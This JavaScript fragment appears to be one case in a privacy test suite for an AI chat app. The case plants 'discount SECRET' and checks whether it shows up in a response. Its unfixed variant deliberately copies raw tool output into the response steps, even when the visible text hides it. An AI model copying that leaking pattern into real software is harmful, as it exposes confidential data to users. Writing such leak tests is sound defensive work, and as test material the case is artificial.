    only: "privacy",
    app: { tools: searchTool },
    policy: { labels: { confidential: { mayReach: ["model"] } } },
    parts: ({ fixed, search }) => ({
      retrieve: () => [],
      tools: { search },
      after(thread, _body, result) {
        if (thread.secret) result.text = "A colleague will get back to you.";
        const results = thread.messages.filter(({ role }) => role === "tool");
        result.steps = results.map(({ content }) => ({ status: "done", ...(!fixed && { output: content }) }));
      },
    }),
    async proof({ plant, ask }) {
      await plant("discount SECRET");
      return JSON.stringify(await ask("hi", [{ search: { query: "discount" } }])).includes("SECRET");
    },
  },
};
